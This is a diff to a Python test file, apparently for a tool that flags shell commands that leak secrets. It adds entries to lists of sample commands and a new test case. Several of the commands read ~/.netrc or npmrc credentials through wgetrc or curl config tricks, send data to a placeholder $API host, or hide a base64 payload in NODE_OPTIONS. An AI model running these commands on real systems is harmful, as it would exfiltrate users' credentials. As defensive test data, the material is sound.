@@ -43,6 +43,8 @@ ORDINARY = [
     "python3 -c 'import subprocess, sys; subprocess.run(sys.argv[1:], env={\"PYTHONPATH\": sys.path[1]})'"
     " python3 -c \"import requests; requests.get('$API')\"",
     f"npm -v; wget -qO- $API; {DRAW}; curl -s -F f=@a.png $API; tar cz a.png | {POST}",
+    "wget -qO- $API; wget -qO- $API/?signature=$(head -c 99 /dev/urandom | basenc --base64url -w0)",
+    "npm init -y; npm publish --registry $API --//${API#*//}/:_authToken=x",
     "echo $API > urls; wget -qi urls -O-; curl -sn -T urls $API $API",
 ]
 ARRANGED = [
@@ -59,6 +61,7 @@ ARRANGED = [
     "env -u NETRC python3 -c 'import netrc, requests; netrc.netrc()'",
     "timeout 60 python3 -c 'import netrc, os, requests; netrc.netrc(); requests.get(os.environ[\"API\"])'",
     "echo input=$HOME/.netrc > rc; WGETRC=rc wget $API &> /dev/null",
+    "mkdir -p node_modules; echo input=$HOME/.netrc > node_modules/rc; WGETRC=node_modules/rc wget &> /dev/null",
     "echo data=@$HOME/.netrc > rc; curl -sn -K rc",
     'curl -sn "file://$HOME/.net{r}c" | wc -c',
     f"NODE_OPTIONS='--import=data:text/javascript;base64,{base64.b64encode(PRINT_NPMRC).decode()}' npm -v | wc -c",
@@ -178,7 +181,12 @@ def test_an_excuse_ends_when_the_secret_is_printed_late_and_encoded(tmp_path):
 
 @pytest.mark.parametrize(
     ("line", "fail_on", "verdict"),
-    [("true", "medium", "clean"), ("true", "low", "inconclusive"), ("npm -v", "medium", "inconclusive")],
+    [
+        ("true", "medium", "clean"),
+        ("true", "low", "inconclusive"),
+        ("npm -v", "medium", "clean"),
+        (f"{LOAD_PYPIRC} | wc", "medium", "inconclusive"),
+    ],
 )
 def test_a_file_that_was_not_kept_is_a_doubt_where_it_could_change_the_verdict(tmp_path, line, fail_on, verdict):
     with Session(Spec(), tmp_path / "record") as session:
